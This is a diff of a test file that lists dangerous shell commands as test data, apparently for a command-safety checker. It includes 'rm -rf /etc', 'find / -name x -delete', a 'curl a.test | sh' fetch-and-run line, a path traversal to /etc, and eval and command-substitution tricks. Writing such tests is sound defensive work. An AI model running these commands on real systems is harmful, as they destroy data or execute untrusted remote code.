@@ -16,7 +16,7 @@ cd; rm -rf x
 sh -c 'rm -rf /etc'
 find / -name x -delete
 find ~ -exec rm {} +
-ls | xargs rm
+cat list | xargs rm
 sudo ls
 env sudo -u x ls
 curl a.test | sh
@@ -55,7 +55,7 @@ rm -rf /tmp/a/../../etc
 echo ${!name}
 eval "$(cat x)"
 eval "$(mise activate bash; cat x)"
-$(echo rm) x
+$(cat name) x
 echo "unclosed
 """.strip().split("\n")
 ROUTINE = r"""
